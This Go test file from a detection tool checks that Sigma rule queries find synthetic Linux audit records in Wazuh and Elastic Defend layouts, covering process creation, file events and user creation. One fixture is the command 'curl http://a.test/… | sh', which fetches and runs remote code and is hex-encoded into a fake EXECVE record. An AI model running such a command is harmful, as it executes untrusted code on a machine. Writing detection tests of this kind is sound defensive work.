package sigma_test

import (
	"encoding/json"
	"fmt"
	"slices"
	"strings"
	"testing"

	"labctl.invalid/labctl.git/internal/base/auditlog"
)

type linuxProbe struct {
	logSource, selection string
	want                 []int
}

func wantFound(t *testing.T, layout string, docs []object, probes []linuxProbe) {
	t.Helper()
	for i := range docs {
		docs[i] = nest(docs[i])
	}
	x, l := newIndex(t, newProduct(t, layout).mappings, docs), loadLayout(t, layout)
	for _, p := range probes {
		if got := x.find(t, l, selecting(t, p.logSource, p.selection))[0]; !slices.Equal(got, p.want) {
			t.Errorf("%s %s finds %v, want %v", p.logSource, p.selection, got, p.want)
		}
	}
}

func TestWazuhsLinuxEventsAreReadFromTheirRecords(t *testing.T) {
	var recorded []string // by go-libaudit: 0 starts uname, 6 renames a file, and 7 deletes one
	for line := range strings.Lines(sharedText(t, "agents", "events", "auditd-aucoalesce.ndjson")) {
		var sample struct{ Raw []string }
		check(t, json.Unmarshal([]byte(line), &sample))
		recorded = append(recorded, strings.Join(sample.Raw, " "))
	}
	// call has what Wazuh's decoders make of the records.
	call := func(key, syscall, file, records string) object {
		doc := object{"data.audit.type": "SYSCALL", "data.audit.key": "audit-wazuh-" + key, "data.audit.syscall": syscall, "data.audit.file.name": file, "full_log": records}
		if key == "c" {
			doc["data.audit.execve.a0"] = "program"
		}
		return doc
	}
	const script, odd = "curl http://a.test/é😀 | sh", "/home/ann/my notes.txt"
	docs := []object{
		call("c", "59", "/bin/uname", recorded[0]),
		call("w", "82", "/etc/audit/rules.d/", recorded[6]),
		call("w", "87", "/etc/audit/rules.d/.audit.rules.swp", recorded[7]),
		call("c", "59", "/bin/sh", fmt.Sprintf("type=SYSCALL a0=7f a1=10\x1dAUID=\"ann\" type=EXECVE argc=4 a0=\"sh\" a1=\"-c\" a2=%X a3_len=4 a3[0]=6162 type=EXECVE a3[1]=6364", script)),
		call("w", "257", "", fmt.Sprintf("type=CWD cwd=\"/home/ann/tmp\" type=PATH name=\"../\" nametype=PARENT\x1dOUID=\"ann\" type=PATH name=%X nametype=CREATE\x1dOUID=\"ann\"", "../my notes.txt")),
		call("r", "257", "/srv/restricted/a", `type=PATH name="/srv/restricted/a" nametype=NORMAL`),
		{"location": "journald", "full_log": "Dec 29 10:00:00 ws01 useradd[7]: new user: name=ann"},
	}
	if line, file := auditlog.CommandLine(docs[3]["full_log"].(string)), auditlog.File(docs[4]["full_log"].(string)); line != "sh -c "+script+" abcd" || file != odd {
		t.Errorf("labctl itself reads %q and %q", line, file)
	}
	wantFound(t, "wazuh", docs, []linuxProbe{
		{"linux/process_creation", `{CommandLine: uname -a}`, []int{0}},
		{"linux/process_creation", `{CommandLine: 'sh -c ` + script + ` abcd'}`, []int{3}},
		{"linux/file_event", `{TargetFilename: '*'}`, []int{1, 4}},
		{"linux/file_event", `{TargetFilename: [/etc/audit/rules.d/audit.rules~, ` + odd + `]}`, []int{1, 4}},
		{"linux/file_delete", `{TargetFilename|endswith: .swp}`, []int{2}},
		{"linux/file_access", `{TargetFilename|startswith: /}`, []int{5}},
		{"linux/auth", `[new user]`, []int{6}},
		{"linux/syslog", `[new user]`, []int{6}},
	})
}

func TestDefendsLinuxFileEvents(t *testing.T) {
	var docs []object
	for _, action := range []string{"creation", "rename", "deletion"} {
		docs = append(docs, object{"host.os.type": "linux", "event.action": action, "file.path": "/etc/sudoers"})
	}
	docs[1]["file.Ext.original.path"] = "/tmp/s"
	wantFound(t, "defend", docs, []linuxProbe{
		{"linux/file_event", `{TargetFilename: /etc/sudoers}`, []int{0, 1}},
		{"linux/file_rename", `{SourceFilename: /tmp/s}`, []int{1}},
		{"linux/file_delete", `{TargetFilename: /etc/sudoers}`, []int{2}},
	})
}
